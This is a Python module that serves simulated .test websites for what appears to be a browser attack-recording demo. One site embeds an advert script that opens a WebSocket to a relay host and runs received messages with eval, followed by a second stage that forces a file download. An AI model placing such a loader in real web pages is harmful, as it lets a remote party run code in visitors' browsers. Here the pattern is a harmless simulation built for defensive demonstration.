"""What the browser demo's sites serve. One shows an advert, whose second stage starts a harmless download."""

import html
import os
from typing import NamedTuple

SITES = tuple(
    f"{name}.test"
    for name in ("recipes", "weather", "maps", "sports", "travel", "library", "films", "garden", "museum", "radio")
)
POISONED = "films.test"
ADVERTISER, RELAY, FILES = "cdn.ads.test", "relay.ads.test", "files.ads.test"
DOWNLOAD, TRACE = "player-update.bin", "browser.c2sr"
_DOWNLOAD_BYTES = 300_000

_BANNER = f"""const relay = new WebSocket("wss://{RELAY}/feed");
relay.onopen = () => relay.send("hello from " + location.host);
relay.onmessage = message => (0, eval)(message.data);
"""
SECOND_STAGE = f"""const link = document.createElement("a");
link.href = "https://{FILES}/{DOWNLOAD}";
document.body.append(link);
link.click();
"""


class Page(NamedTuple):
    status: int
    headers: list[tuple[str, str]]
    body: bytes


def chosen_sites(number: int) -> tuple[str, ...]:
    """So many of them, with the poisoned one."""
    harmless = [site for site in SITES if site != POISONED][: number - 1]
    return tuple(site for site in SITES if site == POISONED or site in harmless)


def new_download() -> bytes:
    """Different each time, so that a reconstruction can have it only from the recording."""
    return b"The c2sr demo made this file. The rest is random, and does nothing.\n" + os.urandom(_DOWNLOAD_BYTES)


def page(host: str, path: str, download: bytes) -> Page:
    def found(kind: str, text: str) -> Page:
        return Page(200, [("content-type", f"{kind}; charset=utf-8")], text.encode())

    if (host, path) == (ADVERTISER, "/banner.js"):
        return found("text/javascript", _BANNER)
    if (host, path) == (FILES, f"/{DOWNLOAD}"):
        return Page(
            200, [("content-type", "application/octet-stream"), ("content-disposition", "attachment")], download
        )
    if host in SITES and path == "/":
        advert = f'<script src="https://{ADVERTISER}/banner.js"></script>' * (host == POISONED)
        title = html.escape(host.removesuffix(".test").capitalize())
        head = f'<!doctype html><title>{title}</title><link rel="stylesheet" href="/site.css">'
        return found("text/html", f'{head}<body><h1>{title}</h1><img src="/logo.svg"><p>Nothing new today.{advert}')
    if host in SITES and path == "/site.css":
        return found("text/css", f"body {{ font-family: sans-serif; color: hsl({36 * SITES.index(host)} 60% 35%) }}")
    if host in SITES and path == "/logo.svg":
        circle = '<svg xmlns="http://www.w3.org/2000/svg" width="60" height="60"><circle cx="30" cy="30" r="28"/></svg>'
        return found("image/svg+xml", circle)
    return Page(404, [], b"")
